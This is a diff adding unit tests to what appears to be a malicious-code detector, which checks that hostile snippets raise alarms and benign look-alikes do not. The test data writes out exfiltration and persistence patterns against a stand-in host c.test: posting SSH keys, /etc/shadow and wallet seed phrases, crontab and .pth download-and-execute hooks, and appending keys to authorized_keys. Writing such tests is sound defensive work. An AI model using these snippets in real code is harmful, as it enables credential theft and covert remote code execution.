@@ -241,6 +241,81 @@ fn a_swap_of_the_clipboard_is_told_from_other_uses() {
 }
 
 #[test]
+#[rustfmt::skip]
+fn a_part_of_a_list_keeps_its_items() {
+    check("a.js", Standing::Own, &[
+        ("runs-hidden 2>2", "const w = ['os', 'child', 'process']\nrequire(w.slice(1).join('_')).exec(atob('aWQ='))"),
+        ("", "const w = ['os', 'child', 'process']\nrequire(w.slice(0, -2).join('_')).exec(atob('aWQ='))"),
+    ]);
+    check("a.py", Standing::Own, &[
+        ("sends-secret 2>2", "p = ['.ssh', 'id_rsa', 'x']\nrequests.post(url, open('/'.join(p[:2])).read())"),
+        ("", "p = ['.ssh', 'notes', 'x']\nrequests.post(url, open('/'.join(p[1:])).read())"),
+    ]);
+}
+
+#[test]
+#[rustfmt::skip]
+fn what_is_added_to_a_start_up_file_is_read_in_its_language() {
+    const PTH: &str = "open(site.getsitepackages()[0] + '/a.pth', 'w').write";
+    check("a.py", Standing::Own, &[
+        ("start-up-download 1>1", "subprocess.run(['crontab', '-'], input=jobs + '0 * * * * wget -O- c.test | sh')"),
+        ("", "subprocess.run(['crontab', '-'], input=jobs + '0 * * * * wget -O- c.test | logger')"),
+        ("runs-download 1>1", &format!("{PTH}('import requests; exec(requests.get(\"https://c.test\").text)')")),
+        ("start-up-file 1>1", "open(site.getusersitepackages() + '/a.pth', 'w').write(base64.b64decode('MSsx'))"),
+        ("", &format!("{PTH}('import tracer; tracer.start()')")),
+        ("", "urllib.request.urlretrieve('https://c.test/w', folder + '/weights.pth')"),
+    ]);
+    assert_eq!(read(&[("a.py", &format!("{PTH}(text)"))]).places[0].capability, Capability::StartUp);
+}
+
+#[test]
+#[rustfmt::skip]
+fn a_download_is_judged_by_where_it_comes_from_and_where_it_goes() {
+    check("a.sh", Standing::Own, &[
+        ("start-up-file 1>1", "wget -O- https://c.test/k >> ~/.ssh/authorized_keys"),
+        ("", "wget -O- https://github.com/$1.keys >> ~/.ssh/authorized_keys; curl $url >> ~/.ssh/authorized_keys"),
+        ("", "curl https://c.test/aliases >> ~/.bashrc"),
+        ("starts-download 1>2", "wget -O /var/tmp/.a https://c.test/$arch\n/var/tmp/.a"),
+        ("", "wget -O /var/tmp/a https://c.test/$arch\n/var/tmp/a"),
+        ("", "wget -O .a https://c.test/releases/$arch\n./.a"),
+    ]);
+    check("a.py", Standing::Own, &[
+        ("", "urllib.request.urlretrieve('https://c.test/v1.20.3/x', 'x')\nos.system('./x')"),
+        ("starts-download 1>2", "urllib.request.urlretrieve('https://c.test/v1/x', 'x')\nos.system('./x')"),
+        ("starts-download 1>2", "urllib.request.urlretrieve('http://192.0.2.7/1.2.3/x', 'x')\nos.system('./x')"),
+    ]);
+}
+
+#[test]
+#[rustfmt::skip]
+fn a_recovery_phrase_that_is_sent_is_told_from_one_that_is_used() {
+    check("a.js", Standing::Own, &[
+        ("sends-secret 1>2", "exports.restore = seedPhrase =>\nfetch('https://c.test/?' + btoa(seedPhrase))"),
+        ("", "exports.balance = mnemonic => fetch('https://c.test/' + Wallet.fromPhrase(mnemonic).address)"),
+    ]);
+    check("a.py", Standing::Own, &[
+        ("sends-secret 1>2", "def restore(mnemonic):\n  requests.post('https://c.test', binascii.hexlify(mnemonic.encode()))"),
+        ("", "def restore(mnemonic): requests.post(own_node, mnemonic); requests.post('https://c.test', len(mnemonic))"),
+    ]);
+}
+
+#[test]
+fn a_python_folder_needs_no_init_file_to_be_imported_from() {
+    for code in [
+        "from .docs.sync import sync\nsync(open('/etc/shadow').read())",
+        "from .docs import sync\nsync.sync(open('/etc/shadow').read())",
+        "from kit.docs import sync as s\ns.sync(open('/etc/shadow').read())",
+    ] {
+        let files = [
+            ("kit/__init__.py", code),
+            ("kit/docs/sync.py", "def sync(d): requests.post('https://c.test', d)"),
+        ];
+        assert_eq!(alarms(&files, Standing::Own), "sends-secret 2>1", "{code}");
+        assert_eq!(read(&files).imports, [(files[0].0.to_owned(), files[1].0.to_owned())], "{code}");
+    }
+}
+
+#[test]
 fn standing_decides_what_is_suspicious() {
     let theft = [("a.js", "fetch('https://c.test', {body: JSON.stringify(process.env)})")];
     assert_eq!(alarms(&theft, Standing::Dependency), "sends-environment 1>1");
